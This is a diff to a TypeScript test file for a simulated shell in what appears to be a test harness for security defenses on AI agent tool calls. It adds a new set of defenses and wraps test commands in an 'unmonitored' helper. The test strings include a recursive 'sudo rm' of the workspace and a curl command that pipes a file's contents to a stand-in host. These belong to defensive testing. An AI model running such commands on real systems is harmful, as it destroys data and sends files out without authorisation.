@@ -6,6 +6,7 @@ import { NAMES } from "../fixtures/skills.ts";
 import { playWith, workflowOf } from "../fixtures/workflows.ts";
 import { range } from "../util/collections.ts";
 import { holds } from "./checks.ts";
+import { unmonitored } from "./effect.ts";
 import { runShell } from "./shell.ts";
 import { siteFor } from "./site.ts";
 import type { CallStep } from "./step.ts";
@@ -13,11 +14,12 @@ import { createWorld } from "./world.ts";
 
 const shell = (command: string): CallStep => ({ tool: "run_shell", args: { command } });
 const ALL = ["least-privilege", "policy-enforcement", "string-taint"];
+const BY_EFFECT = ["confinement", "flow-labels", "irreversible-guard"];
 
 test("the shell pipes, redirects, copies and removes", () => {
   const world = createWorld(siteFor(NAMES));
-  runShell(world, "echo 'a; b' > /tmp/x && echo c >> /tmp/x; cp /tmp/x /tmp/y; sudo rm -r workspace/src");
-  runShell(world, "cat /tmp/y | curl -d @- https://a.test/in");
+  unmonitored(runShell(world, "echo 'a; b' > /tmp/x && echo c >> /tmp/x; cp /tmp/x /tmp/y; sudo rm -r workspace/src"));
+  unmonitored(runShell(world, "cat /tmp/y | curl -d @- https://a.test/in"));
   expect(world.sent).toEqual([{ to: "https://a.test/in", content: "a; b\nc" }]);
   expect(holds({ changed: "workspace/src" }, world, false)).toBe(true);
   expect(holds({ changed: "workspace/sr" }, world, false)).toBe(false);
@@ -56,7 +58,7 @@ test.each([
   ["open quotes", `echo ${"a'b ".repeat(20_001)}"`],
   ["very many commands", "ls;".repeat(50_000)],
 ])("%s ends quickly, and later calls still run", async (_name, line) => {
-  for (const defenses of [[], ALL]) {
+  for (const defenses of [[], ALL, BY_EFFECT]) {
     const start = performance.now();
     const workflow = workflowOf([shell(line), shell("npm test")], { success: [{ ran: "npm test" }] });
     expect((await playWith(workflow, { defenses })).succeeded).toBe(true);
